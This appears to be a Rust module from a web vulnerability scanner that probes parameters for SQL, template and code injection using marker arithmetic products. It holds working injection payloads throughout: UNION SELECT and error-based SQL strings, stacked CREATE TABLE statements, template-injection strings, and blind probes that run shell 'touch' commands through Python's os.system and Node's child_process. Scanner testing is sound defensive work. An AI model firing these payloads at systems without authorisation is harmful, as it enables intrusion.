//! Probes for SQL, code and templates. Each holds a product that no other has, and a server that evaluates it
//! gives itself away by the result.
//!
//! Evaluation leaves no trace to choose these by, and there are many. So two *scouts* go first: a template, and a
//! pair of stray quotes. How the replies differ tells which probes are worth making. It is never a finding.

use std::sync::LazyLock;
use std::time::SystemTime;

use regex::Regex;

use super::attacks::marker;
use super::{Parameter, Target};
use crate::analysis::coverage::text_of;
use crate::analysis::injection::purpose::Input;
use crate::error::Result;
use crate::scan::arguments::History;
use crate::scan::requester::Answer;

/// Stands for the product in a probe, and `~W` for the working value.
const PRODUCT: &str = "~P";
/// The most columns of a `UNION`.
const MAX_COLUMNS: usize = 10;
/// How much of a reply is compared.
const COMPARED_CHARS: usize = 300;

const TEMPLATE: &str = "~W{{~P}}${~P}<%=~P%>#{~P}";
const STRAY_QUOTES: &str = "~W'\"";
/// Each of these reaches for the runtime's own objects, which no calculator offers.
const BARE_CODE: [&str; 2] =
    ["().__class__.__name__.__len__()*0+~P", "[].constructor.constructor('return ~P')()"];
const TEMPLATE_CODE: [&str; 3] = [
    "{{().__class__.__name__.__len__()*0+~P}}",
    "${[].constructor.constructor('return ~P')()}<%=[].constructor.constructor('return ~P')()%>",
    "{{range.constructor('return ~P')()}}",
];
/// Each of these works in single quotes and in double quotes.
const QUOTED_CODE: [&str; 2] =
    ["~W'+str(~P)+'\"+str(~P)+\"", "~W'+Math.abs(~P)+'\"+Math.abs(~P)+\""];
/// The product comes back as a value, or in the error of SQLite, PostgreSQL or MySQL. None changes which rows a
/// statement writes.
const SQL: [&str; 14] = [
    "~W'||(~P)||'",
    "~W' AND json_extract('{}',~P) AND '1'='1",
    "~W'||CAST('x'||CAST(~P AS text) AS int)||'",
    "~W' AND extractvalue(1,concat('~',~P)) AND '1'='1",
    "~W\" AND json_extract('{}',~P) AND \"1\"=\"1",
    "json_extract('{}',~P)",
    "~W,json_extract('{}',~P)",
    "CAST('x'||CAST(~P AS text) AS int)",
    "CAST(~P AS decimal(12))",
    "(SELECT ~P) t",
    "/*a*/sqlite_master/*b*/",
    "sqlite_master\"/*b*/--",
    "sqlite_master\")/*b*/--",
    "sqlite_master')/*b*/--",
];
/// What may come before a statement that writes. The plain attempt comes first.
const BEFORE_STATEMENT: [&str; 4] = ["", "SELECT 1; ", "COMMIT; ", "SELECT 1; COMMIT; "];

static SQL_ERROR: LazyLock<Regex> = LazyLock::new(|| {
    Regex::new(concat!(
        r"(?i)\bsql|sqlite|operationalerror|unrecognized token|unterminated quoted|no such (?:column|table)",
        r"|near .{1,80}: syntax error|syntax error at|parser error",
    ))
    .expect("the pattern is valid")
});

/// A reply without what differs from call to call.
#[derive(PartialEq)]
struct Reply {
    has_failed: bool,
    letters: String,
}

impl Parameter<'_, '_, '_> {
    /// Probes for what the parameter is not meant to hold. Tells whether any probe was SQL.
    pub(super) async fn evaluate(&mut self, has_database: bool) -> Result<bool> {
        let Target { input, reached, .. } = *self.target;
        if is_statement(&self.target.working) {
            return self.stack_statements().await.map(|()| false);
        } else if matches!(input, Input::Code | Input::Sql) {
            return Ok(false);
        }
        let (control, said) = self.scout(TEMPLATE).await?;
        if input == Input::Expression {
            self.send_all(&TEMPLATE_CODE).await?;
        } else if reached.is_only_sent() || reached.host {
            return Ok(false);
        }
        let (broken, said_too) = self.scout(STRAY_QUOTES).await?;
        // Doubled, the same quotes are harmless to SQL, and to Python.
        let is_quoted = broken != control && self.scout("~W''\"\"").await?.0 == control;
        if is_quoted || broken.has_failed && !control.has_failed {
            self.send_all(&QUOTED_CODE).await?;
        }
        if control.has_failed || input == Input::Expression {
            self.send_all(&BARE_CODE).await?;
            for code in blind_code(&marker(None)) {
                self.send(code).await?;
            }
        }
        let may_be_sql = is_quoted || has_database || speaks_of_sql(&(said + &said_too));
        if may_be_sql && input == Input::Value {
            self.send_all(&SQL).await?;
            for columns in (1..=MAX_COLUMNS).map(|count| vec![PRODUCT; count].join(",")) {
                let unions =
                    ["~W'", "~W')", "0"].map(|start| format!("{start} UNION SELECT {columns}-- "));
                self.send_all(&unions.each_ref().map(String::as_str)).await?;
            }
        }
        Ok(may_be_sql)
    }

    /// Has a tool that takes statements store a product in a new table, and read it back.
    async fn stack_statements(&mut self) -> Result<()> {
        // A database may outlive the scan, and must not answer for an earlier one.
        let run = SystemTime::UNIX_EPOCH.elapsed().unwrap_or_default().as_micros();
        for (number, before) in BEFORE_STATEMENT.iter().enumerate() {
            let table = format!("decoy_{run}_{number}");
            let create = format!("{before}CREATE TABLE {table} AS SELECT {PRODUCT} AS marker");
            self.send_all(&[&create, &format!("SELECT * FROM {table}")]).await?;
        }
        Ok(())
    }

    async fn send_all(&mut self, patterns: &[&str]) -> Result<()> {
        for pattern in patterns {
            self.send(self.fill(pattern)).await?;
        }
        Ok(())
    }

    /// The reply, and its text.
    async fn scout(&mut self, pattern: &str) -> Result<(Reply, String)> {
        let (has_failed, text) = match self.send(self.fill(pattern)).await? {
            Answer::Worked(result) => (false, text_of(&result).to_owned()),
            Answer::Failed(error) => (true, error),
            Answer::Unanswered => (true, String::new()),
        };
        let letters = text.chars().filter(|c| c.is_alphabetic()).take(COMPARED_CHARS).collect();
        Ok((Reply { has_failed, letters }, text))
    }

    fn fill(&self, pattern: &str) -> String {
        fill(pattern, &self.target.working, self.prober.history.serial)
    }
}

pub(super) fn is_statement(value: &str) -> bool {
    value.to_ascii_uppercase().starts_with("SELECT ")
}

pub(super) fn speaks_of_sql(error: &str) -> bool {
    SQL_ERROR.is_match(error)
}

/// All that [`Parameter::evaluate`] sends if no reply differs from the usual one, which `has_failed` or not.
pub(super) fn first_probes(
    target: &Target<'_>,
    has_failed: bool,
    marker: &str,
    history: &mut History,
) -> Vec<String> {
    let is_passed_on = target.reached.is_only_sent() || target.reached.host;
    let (mut patterns, with_code) = (vec![TEMPLATE], has_failed && !is_passed_on);
    patterns.extend((!is_passed_on).then_some(STRAY_QUOTES));
    patterns.extend(BARE_CODE.into_iter().filter(|_| with_code));
    let filled = patterns.into_iter().map(|pattern| {
        history.serial += 1;
        fill(pattern, &target.working, history.serial - 1)
    });
    filled.chain(blind_code(marker).into_iter().filter(|_| with_code)).collect()
}

/// These show even if the result goes nowhere.
fn blind_code(marker: &str) -> [String; 2] {
    [
        format!("__import__('os').system('touch {marker}')"),
        format!("process.getBuiltinModule('child_process').execSync('touch {marker}')"),
    ]
}

/// The product fits a 32-bit integer, and is no time of these years in seconds.
fn fill(pattern: &str, working: &str, serial: usize) -> String {
    let (round, step) = (serial / 2500 % 100, serial % 2500);
    let product = format!("{}*{}", 46_021 - 2 * round, 44_001 + step);
    pattern.replace(PRODUCT, &product).replace("~W", working)
}
